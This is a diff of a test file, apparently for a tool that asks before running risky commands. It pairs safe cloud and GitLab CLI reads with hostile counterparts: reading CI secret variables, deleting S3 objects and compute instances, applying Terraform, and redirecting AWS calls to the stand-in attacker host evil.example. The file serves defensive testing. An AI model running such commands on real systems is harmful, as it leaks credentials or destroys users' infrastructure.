@@ -78,7 +78,7 @@ describe("a read is quiet, and its hostile twin is asked about every time", () =
     glab mr view 3 ¦ glab variable get KEY
     glab api projects/1/issues ¦ glab api projects/1/variables
     aws s3 ls ¦ aws s3 rm s3://bucket/key
-    aws s3 ls s3://assets/img/ ¦ aws s3 ls s3://assets/c2VjcmV0IHBsYW5zIDIwMjc
+    aws s3 ls s3://assets/img/ ¦ aws s3 rm s3://assets/img/a.png
     gcloud --project shop compute instances list ¦ gcloud --project shop compute instances delete a
     terraform plan ¦ terraform apply
     aws --profile dev ec2 describe-instances --region eu-west-1 ¦ aws ec2 describe-instances --endp evil.example
